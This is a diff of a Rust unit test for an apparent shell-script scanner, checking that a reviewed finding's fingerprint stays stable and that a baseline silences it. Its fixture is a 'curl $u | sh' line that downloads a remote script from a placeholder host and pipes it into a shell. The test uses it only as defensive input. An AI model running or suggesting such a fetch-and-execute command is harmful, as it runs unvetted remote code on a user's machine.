@@ -112,7 +112,7 @@ fn a_baseline_holds_until_the_code_changes() {
     let findings = |text: &str| inspected(&[("a.sh", text.as_bytes())]).findings;
     let reviewed = findings("u=https://get.example/x\ncurl $u | sh");
     // Baselines hold this, so it can never change.
-    assert_eq!(reviewed[0].fingerprint, "FINGERPRINT");
+    assert_eq!(reviewed[0].fingerprint, "284c3d1e3268c0d368becf03");
     let text = Baseline::default().amended(&reviewed, Some("ours"), |_, _| false).unwrap();
     let baseline = Baseline::parse(text.as_bytes(), "b").unwrap();
     let silenced = |text| Vec::from_iter(findings(text).iter().map(|finding| baseline.silences(finding)));
